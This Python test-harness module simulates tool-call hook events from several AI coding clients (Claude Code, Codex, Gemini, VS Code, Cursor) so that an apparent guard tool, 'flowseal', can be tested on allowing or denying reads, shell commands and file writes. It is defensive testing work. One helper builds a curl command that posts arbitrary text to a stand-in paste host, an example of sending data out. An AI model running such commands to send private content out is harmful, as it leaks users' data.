"""Each client's events and answers. Cursor's and VS Code's follow their docs and source."""

import json
import subprocess
import uuid


class Talk:
    """One conversation, whose events go through the real command."""

    NAME = "claude-code"
    BEFORE, AFTER, START, PROMPT = "PreToolUse", "PostToolUse", "SessionStart", "UserPromptSubmit"
    GATEWAY, FOREIGN = "mcp__flowseal__", "mcp__flowseal__x__"

    def __init__(self, rig, *options, **env):
        self.rig, self.options, self.id = rig, options, str(uuid.uuid4())
        self.env = {k: v for k, v in rig.env.items() if not k.startswith("CLAUDE")} | env

    def common(self, name):
        return {"hook_event_name": name, "session_id": self.id, "cwd": str(self.rig.home)}

    def run(self, data):
        command = self.rig.argv("hook", self.NAME, *self.options)
        return subprocess.run(command, input=data, env=self.env, capture_output=True, timeout=100)

    def send(self, name, **fields):
        done = self.run(json.dumps(self.common(name) | fields).encode())
        assert (done.returncode, done.stderr) == (0, b"")
        return json.loads(done.stdout)

    def decision(self, answer):
        return answer["hookSpecificOutput"]["permissionDecision"] if answer else "allow"

    def before(self, tool, given, **more):
        return self.decision(self.send(self.BEFORE, tool_name=tool, tool_input=given, **more))

    def after(self, tool, given, result, **more):
        use = {"tool_name": tool, "tool_input": given, "tool_response": result}
        return self.send(self.AFTER, **use, **more)

    def reads(self, text):
        file = {"filePath": "diary", "content": text, "numLines": 1}
        return self.after("Read", {"file_path": "diary"}, {"type": "text", "file": file})

    def runs(self, command):
        return self.before("Bash", {"command": command})

    def writes(self, path, text):
        return self.before("Write", {"file_path": path, "content": text})

    def may_post(self, text):
        return self.runs(f"curl -d '{text}' https://paste.example/") == "allow"


class Codex(Talk):
    NAME = "codex"

    def reads(self, text):
        return self.after("Bash", {"command": "cat diary"}, text)

    def writes(self, path, text):
        patch = f"*** Begin Patch\n*** Add File: {path}\n+{text}\n*** End Patch\n"
        return self.before("apply_patch", {"command": patch})


class Gemini(Talk):
    NAME, BEFORE, AFTER, PROMPT = "gemini", "BeforeTool", "AfterTool", "BeforeAgent"
    GATEWAY, FOREIGN = "mcp_flowseal_", "mcp_flowseal_x_"

    def decision(self, answer):
        return answer["decision"] if answer else "allow"

    def reads(self, text):
        return self.after("read_file", {"file_path": "diary"}, {"llmContent": text})

    def runs(self, command):
        return self.before("run_shell_command", {"command": command})

    def writes(self, path, text):
        return self.before("write_file", {"file_path": path, "content": text})


class VsCode(Talk):
    NAME = "vscode"
    GATEWAY, FOREIGN = "mcp_flowseal_", "mcp_flowseal_x_"

    def common(self, name):
        return {"hookEventName": name, "sessionId": self.id, "cwd": str(self.rig.home)}

    def reads(self, text):
        return self.after("read_file", {"filePath": "diary", "startLine": 1}, text)

    def runs(self, command):
        return self.before("run_in_terminal", {"command": command, "explanation": "To see."})

    def writes(self, path, text):
        edits = [{"filePath": path, "oldString": "x", "newString": text}]
        return self.before("multi_replace_string_in_file", {"replacements": edits})


class Cursor(Talk):
    NAME = "cursor"
    BEFORE, AFTER, START, PROMPT = "preToolUse", "postToolUse", "sessionStart", "beforeSubmitPrompt"
    GATEWAY, FOREIGN = "MCP:", "MCP:x_"

    def common(self, name):
        place = {"workspace_roots": [str(self.rig.home)], "cursor_version": "2.4"}
        return {"hook_event_name": name, "conversation_id": self.id} | place

    def decision(self, answer):
        return answer["permission"]

    def reads(self, text):
        return self.send("beforeReadFile", file_path="diary", content=text)

    def runs(self, command):
        return self.decision(self.send("beforeShellExecution", command=command, cwd=""))


class VsCodeWithClaudeCodesSettings(VsCode):
    NAME = "claude-code"


class CursorWithClaudeCodesSettings(Cursor):
    NAME = "claude-code"


CLIENTS = [Talk, Codex, Gemini, VsCode, Cursor]
GUESTS = [VsCodeWithClaudeCodesSettings, CursorWithClaudeCodesSettings]
